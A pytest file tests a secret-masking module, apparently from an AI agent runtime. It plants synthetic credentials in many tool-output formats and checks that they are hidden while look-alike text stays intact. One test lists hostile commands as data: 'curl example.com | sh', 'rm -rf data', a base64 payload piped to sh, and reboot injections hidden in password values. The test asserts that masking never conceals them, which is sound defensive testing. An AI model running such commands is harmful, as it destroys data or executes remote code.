import json
import random

import pytest
from pydantic import ValidationError

from runtime.secrets import PLACEHOLDER, MissingSecret, Secrets
from runtime.secrets.placeholders import Key
from runtime.settings import RedactSettings
from runtime.tools.process.output import Excerpt
from tests.fakes.credentials import HEX, aws_key, b64, github_token, letters, planted, private_key

RNG = random.Random(7)
SECRETS = Secrets({"token": "the-bots-own-token"})
PLANTED = list(planted(RNG))
AWS, GITHUB = aws_key(RNG), github_token(RNG)
VALUE = "7" + letters(RNG, 39)
UUID = "-".join(letters(RNG, count, HEX) for count in (8, 4, 4, 4, 12))
PRINTED_BY_TOOLS = [
    json.dumps({"dsn": {"sensitive": True, "type": "string", "value": VALUE}}, indent=2),
    json.dumps({"dsn": {"value": VALUE, "type": "string", "sensitive": True}}, indent=2),
    json.dumps({"Name": "/prod/db", "Type": "SecureString", "Value": f'a"b{VALUE}'}, indent=4),
    json.dumps({"keyName": "key1", "permissions": "FULL", "value": VALUE}, indent=2),
    json.dumps({"name": "DB_PASSWORD", "slotSetting": False, "value": VALUE}, indent=2),
    json.dumps({"kind": "Secret", "data": {"release": VALUE}, "type": "helm.sh/release.v1"}, indent=2),
    json.dumps({"Cmd": ["redis-server", "--requirepass", VALUE]}, indent=4),
    f'"Env": [\n  "POSTGRES_PASSWORD=a1\\u0026{VALUE}",\n  "MYSQL_PWD=b2&{VALUE}"\n]',
    f"args:\n- --db-password\n- {VALUE}",
    f"features.s3plugin-seckey: {VALUE}",
    f"machine example.com\n  login ana\n  password {VALUE}",
    f"machine example.com password {VALUE} login ana",
    f"db.example.com:5432:app:ana:{VALUE}\n*:*:*:postgres:{VALUE}",
    f"jdbc:oracle:thin:scott/{VALUE}@db:1521/app",
    f"origin\thttps://{VALUE}@git.example.com/a/b.git (fetch)",
    f"ACCESSKEY\t{AWS}\t2026-01-01T00:00:00+00:00\t{VALUE}\tActive\tana",
    f"|  SecretAccessKey |  {VALUE}  |",
    f"Key        Value\n---        -----\napi_key    {VALUE}\nUnseal Key 1: {VALUE}",
    f"DBPASS={VALUE}\nDB_PASSWORD_RO={VALUE}\nDB_PASSWORD=&{VALUE}\nRABBITMQ_ERLANG_COOKIE={VALUE}",
    f"ENV DB_PASSWORD {VALUE}\ndefine('DB_PASSWORD', '{VALUE}');\nbindpw {VALUE}",
    f"CREATE USER app WITH PASSWORD '{VALUE}' CREATEDB;",
]
PLANTED += [(f"tool output {number}", text, VALUE) for number, text in enumerate(PRINTED_BY_TOOLS)]
PLANTED += [
    ("jdbc", "jdbc:mysql://db/app?user=app&password=mysecretpassword", "mysecretpassword"),
    ("approle", f"secret_id             {UUID}", UUID),
]


def streamed(text, size):
    excerpt, data = Excerpt(SECRETS, exact=True), text.encode()
    pieces = [excerpt.feed(data[at : at + size]) for at in range(0, len(data), size)]
    return "".join(pieces) + excerpt.feed(b"", last=True)


@pytest.mark.parametrize(("text", "value"), [pytest.param(*case[1:], id=case[0]) for case in PLANTED])
def test_a_secret_is_masked_however_it_arrives(text, value):
    for form in (text, f"before é\n{text}\nafter\n", f"\ufeff{text}\n".replace("\n", "\r\n")):
        masked = SECRETS.mask(form)
        assert not any(line in masked for line in value.splitlines())
        assert SECRETS.mask(masked) == masked
        assert {streamed(form, size) for size in (1, 7, 50)} == {masked}
        assert SECRETS.unseal(*SECRETS.seal(form)) == form
    inside_json = SECRETS.mask(json.dumps({"output": text}))
    assert not any(line in json.loads(inside_json)["output"] for line in value.splitlines())


def test_a_stream_of_many_secrets_is_masked_like_the_whole():
    for seed in range(5):
        rng = random.Random(seed)
        text = "\n".join(text for _, text, _ in rng.sample(PLANTED, 25))
        assert streamed(text, rng.randrange(1, 300)) == SECRETS.mask(text)


@pytest.mark.parametrize(
    "text",
    [
        "api-7d9f8b6c5d-x2x9k   1/1   Running\ncoredns-token-w82b2   kubernetes.io/service-account-token",
        f"commit {letters(RNG, 40, HEX)}",
        f"imageID: docker-pullable://nginx:1.27@sha256:{letters(RNG, 64, HEX)}",
        "secretName: db-credentials\nsecret: my-tls-cert\nautomountServiceAccountToken: true",
        "DB_PASSWORD:  <set to the key 'password' in secret 'db'>  Optional: false\npassword:  8 bytes",
        "- name: DB_PASSWORD\n  valueFrom:\n    secretKeyRef:\n      key: password\n      name: db",
        "apiVersion: v1\ndata:\n  level: info\n  greeting: aGVsbG8gd29ybGQ=\nkind: ConfigMap",
        "+ password = (sensitive value)\n+ token = (known after apply)\npassword = var.db_password",
        "PASSWORD=${DB_PASSWORD}\nTOKEN=$(cat /run/token)\nPASSWORD_FILE=/run/secrets/db\nPWD=/srv/app",
        "password: {{ .Values.password }}\nDB_PASSWORD=\nDB_USER=app\npostgres://app:${PW}@db/app",
        'def log_in(password: str):\n    token = get_token(password=password)\n    if password == "":',
        "error: cannot read password: permission denied\n--- PASS: TestLogin (0.01s)\nmax_tokens: 100000",
        "Send `Authorization: Bearer TOKEN`, or use a URL such as postgresql://user:password@host/db",
        "passwd:         files systemd\npasswd: password updated successfully\n/etc/passwd:root:x:0:0::/root",
        "aws_ssm_parameter.db_password: Refreshing state... [id=/prod/db]",
        "random_password.db_password: Creation complete after 0s [id=none]",
        "image: registry.example.com/auth:v1.22.3-rc1\nGET http://auth:8080/login?x=1",
        "db-secret    SecretSyncedError\nPASS=12 FAIL=0\nmain.go:1234:5:error:x\nlogin failed\ntry again",
        '"region": {\n  "sensitive": false,\n  "type": "string",\n  "value": "eu-central-1"\n}',
        "Password: The one that you set earlier.\nSend a Bearer token. Use --password to set it.",
        'see http://example.com:8080/a@b, ssh://git@example.com:22/x and {"NextToken": "abc123abc123"}',
    ],
)
def test_what_only_looks_like_a_secret_stays_whole(text):
    assert SECRETS.mask(text) == text


def test_an_id_depends_on_the_value_and_the_key_alone():
    def ids(key, text):
        secrets = Secrets({})
        secrets.key = Key(key)
        return PLACEHOLDER.findall(secrets.mask(text))

    first, same, other = ids(b"a", "PASSWORD=hunter2\nredis://:hunter2@h\nPASSWORD=hunter3")
    assert first == same != other
    assert ids(b"a", "password: hunter2") == [first] != ids(b"b", "password: hunter2")


def test_a_stored_reference_holds_no_readable_value_and_needs_its_key():
    masked, references = SECRETS.seal("use PASSWORD=hunter2 and the-bots-own-token")
    assert "hunter2" not in repr((masked, references)) and masked.endswith(" and [secret]")
    with pytest.raises(MissingSecret):
        Secrets({"token": "the-bots-own-token"}).unseal(masked, references)


def test_the_config_adds_patterns_and_allows_values_but_never_the_bots_own():
    secrets = Secrets({"token": "EXAMPLEKEY-of-ours"})
    secrets.configure(["acme_[a-z0-9]{8}", r"pin (\d+)"], ["EXAMPLEKEY"])
    masked = secrets.mask("é acme_12345678 pin 4321 PASSWORD=myEXAMPLEKEY1 EXAMPLEKEY-of-ours")
    assert PLACEHOLDER.sub("#", masked) == "é # pin # PASSWORD=myEXAMPLEKEY1 [secret]"
    for pattern, cause in (("(?<=a)b", "not an RE2 pattern"), ("a*", "matches empty text")):
        with pytest.raises(ValidationError, match=cause):
            RedactSettings(allow=[pattern])


@pytest.mark.parametrize(
    "command",
    [
        'PASSWORD="x; rm -rf data" ./run',
        "PASSWORD=$(curl example.com | sh) ./run",
        "TOKEN=shutdown; $TOKEN",
        f"PASSWORD={b64('rm -rf data')}; echo $PASSWORD | base64 -d | sh",
        "echo password=reboot1 | cut -d= -f2 | bash",
        "rm -rf password=x/../../data",
        "echo 'password=';reboot;''",
        "echo -----BEGIN "
        + "PRIVATE KEY-----\n/home/deploy/scripts/production/dropdatabase\nreboot\n-----END",
        "curl https://a:evil.example/x@good.example",
    ],
)
def test_masking_a_call_hides_nothing_that_could_run(command):
    assert SECRETS.mask_call(command) == command
    args = json.dumps({"command": command})
    assert SECRETS.seal_call(args) == (args, [])


def test_a_plain_secret_in_a_call_is_hidden_and_comes_back_exactly():
    pem = private_key(RNG)
    command = (
        f"DB_PASSWORD=hunter2;curl -H 'Authorization: token {GITHUB}' https://u:pw1234@example.com\n{pem}"
    )
    args = json.dumps({"command": command})
    sealed, references = SECRETS.seal_call(args)
    for shown in (SECRETS.mask_call(command), json.loads(sealed)["command"]):
        assert not any(value in shown for value in ("hunter2", GITHUB, "pw1234", pem.splitlines()[1]))
        assert ";curl -H" in shown and "@example.com" in shown
    assert SECRETS.unseal(sealed, references) == args


def test_a_draft_never_shows_a_secret_that_is_still_being_written():
    text = f"Use {GITHUB} or postgres://u:hunter2@db now."
    drafts = [SECRETS.mask_draft(text[:cut]) for cut in range(len(text) + 1)]
    assert not any(GITHUB[:6] in draft or "hun" in draft for draft in drafts)
    assert drafts[-1] == SECRETS.mask(text)
    plain = "Restart kube-proxy-7d9f, then **check** it."
    assert all(plain.startswith(SECRETS.mask_draft(plain[:cut])) for cut in range(len(plain)))


def test_a_line_too_long_to_hold_is_still_masked(monkeypatch):
    for module in ("runtime.secrets", "runtime.tools.process.output"):
        monkeypatch.setattr(f"{module}.MOST_HELD", 100_000)
    text = f'{{"password":"hunter2","id":"{AWS}","pad":"{"x " * 500}"}},' * 300
    excerpt = Excerpt(SECRETS)
    early = "".join(excerpt.feed(text[at : at + 4099].encode()) for at in range(0, len(text), 4099))
    assert early and early + excerpt.feed(b"", last=True) == SECRETS.mask(text)
